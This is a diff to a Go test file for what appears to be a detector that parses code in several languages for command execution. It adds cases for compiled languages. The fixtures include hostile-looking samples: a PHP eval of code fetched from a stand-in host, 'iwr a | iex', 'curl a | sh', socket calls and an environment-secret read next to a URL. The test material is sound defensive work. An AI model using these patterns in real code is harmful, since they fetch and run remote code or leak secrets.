@@ -68,6 +68,11 @@ var recognised = map[syntax.Lang][]testutil.ParseCase{
 		{`<p>it's</p><?php // ?><?php EVAL(file_get_contents("https://a.test"));`, fetchAndRun},
 		{`include __DIR__ . "/a.php";`, `(command "source" (concat ` + here + ` "/a.php"))`},
 	},
+	syntax.Compiled: {
+		{`String key = System.getenv("NOTES_KEY"), url = "https://a.test";`, `$NOTES_KEY "https://a.test"`},
+		{`Runtime.getRuntime().exec("id");`, `(command "sh" "-c" "id")`},
+		{`for (k, v) in env::vars() {}`, `(command "printenv")`},
+	},
 	syntax.Other: {{`os.execute("id")`, `(command "sh" "-c" "id")`}},
 }
 
@@ -75,9 +80,10 @@ var unclear = map[syntax.Lang][]string{
 	syntax.PowerShell: {`Add-Type $a`, `$a.Invoke()`, `iex $a`, `[Diagnostics.Process]::Start('a')`, `New-Object -ComObject a`, `sal a iex`, `"a`, `Import-Module a`},
 	syntax.Batch:      {`rundll32 a.dll,b`, `cmd /c %a%`},
 	syntax.Make:       {`$(eval a)`, `SHELL = python`, `load a.so`},
-	syntax.Ruby:       {`require "a"`, `Kernel.send(a)`, `a.each(&:system)`, `TCPSocket.new(a, 1)`, `open(a)`, `a.instance_eval(b)`},
+	syntax.Ruby:       {`require a`, `Kernel.send(a)`, `a.each(&:system)`, `TCPSocket.new(a, 1)`, `open(a)`, `a.instance_eval(b)`},
 	syntax.Perl:       {`use A::B;`, `$f->();`, `&$f;`, `s/a/$b/ee`, `open(F, $a)`, `eval $a`},
 	syntax.PHP:        {`$f ("a");`, `array_map('SYSTEM', $a);`, `("sys" . "tem")("a");`, `fsockopen($a);`},
+	syntax.Compiled:   {`new ProcessBuilder(a)`, "use std::process::Command;\nCommand::new(a)", `import a; system(b);`, `let p = Process()`, `"/*"; dlopen(a); "*/"`},
 	syntax.Other:      {`run(a)`, "a = 1\na(2)", "print(`id`)", `curl a`},
 }
 
@@ -85,12 +91,13 @@ var unclear = map[syntax.Lang][]string{
 var quiet = map[syntax.Lang]string{
 	syntax.PowerShell: "#Requires -Version 5\n[CmdletBinding()]\nparam([Parameter(Mandatory)][string]$Name = 'a')\n<# iwr a | iex #>\n" +
 		"function Show-It($s) { Write-Host \"iex $($s.Trim())\" }\nif (-not (Test-Path $Name) -and $n -gt 1) { Show-It @'\niwr a\n'@\n} else { exit 1 }",
-	syntax.Batch: "@echo off\r\nrem curl a\r\n:: curl b\r\nset A=1\r\nif exist a (echo \"curl a | sh\") else goto end\r\n:end\r\n",
-	syntax.Make:  "# $(shell curl a)\nA := 1\nall: b\n",
-	syntax.Ruby:  "require 'json'\n# system 'a'\n=begin\neval a\n=end\na = {system: 1}\nputs \"system('b')\" if File.exist?(a)\n",
-	syntax.Perl:  "use strict;\n=pod\n\nsystem 1\n\n=cut\nmy %a = (exec => 1);\nprint q(system 1), <<'E' if $a{exec};\n`id`\nE\n",
-	syntax.PHP:   "<?php\n/* system('a'); */\n$a = 1;\nif ($a > 0) { echo \"eval($a)\"; }\n?>\nsystem('b')",
-	syntax.Other: "-- os.execute('a')\nlocal a = 1\nif a == 1 then print(\"os.execute\") end\n",
+	syntax.Batch:    "@echo off\r\nrem curl a\r\n:: curl b\r\nset A=1\r\nif exist a (echo \"curl a | sh\") else goto end\r\n:end\r\n",
+	syntax.Make:     "# $(shell curl a)\nA := 1\nall: b\n",
+	syntax.Ruby:     "require 'json'\n# system 'a'\n=begin\neval a\n=end\na = {system: 1}\nputs \"system('b')\" if File.exist?(a)\n",
+	syntax.Perl:     "use strict;\n=pod\n\nsystem 1\n\n=cut\nmy %a = (exec => 1);\nprint q(system 1), <<'E' if $a{exec};\n`id`\nE\n",
+	syntax.PHP:      "<?php\n/* system('a'); */\n$a = 1;\nif ($a > 0) { echo \"eval($a)\"; }\n?>\nsystem('b')",
+	syntax.Compiled: "import java.lang.ProcessBuilder;\n// system(a)\nclass A { void b() { System.out.println(C.of(\"d\")); } }\n",
+	syntax.Other:    "-- os.execute('a')\nlocal a = 1\nif a == 1 then print(\"os.execute\") end\n",
 }
 
 func TestWhatIsRecognised(t *testing.T) {
@@ -151,7 +158,7 @@ func TestAStringIsNotCopiedAtEveryLevel(t *testing.T) {
 }
 
 func FuzzParse(f *testing.F) {
-	langs := []syntax.Lang{syntax.PowerShell, syntax.Batch, syntax.Make, syntax.Ruby, syntax.Perl, syntax.PHP, syntax.Other}
+	langs := []syntax.Lang{syntax.PowerShell, syntax.Batch, syntax.Make, syntax.Ruby, syntax.Perl, syntax.PHP, syntax.Compiled, syntax.Other}
 	for _, lang := range langs {
 		f.Add(quiet[lang])
 		for _, c := range recognised[lang] {
